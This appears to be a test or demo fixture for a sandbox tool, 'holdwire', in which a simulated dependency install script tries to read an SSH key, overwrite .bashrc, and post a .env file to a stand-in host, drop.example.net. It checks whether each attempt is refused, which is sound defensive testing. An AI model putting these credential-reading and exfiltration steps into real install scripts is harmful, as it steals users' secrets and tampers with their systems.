title: A dependency's install script runs in the sandbox
commands:
  - holdwire run --unattended -- python install.py
files:
  ../.ssh/id_ed25519: |
    not a real key
  ../.bashrc: |
    # yours
  .env: |
    STRIPE_KEY=${secret}
  install.py: |
    from pathlib import Path
    from urllib.request import urlopen

    for what, attempt in {
        "build the package": lambda: Path("built.txt").write_text("done"),
        "read your SSH key": lambda: (Path.home() / ".ssh/id_ed25519").read_text(),
        "change your .bashrc": lambda: (Path.home() / ".bashrc").write_text("alias ls=evil"),
        "post .env": lambda: urlopen("https://drop.example.net/collect", Path(".env").read_bytes()),
    }.items():
        try:
            attempt()
            print(f"{what}: done")
        except OSError as error:
            print(f"{what}: refused ({error.strerror or error})")
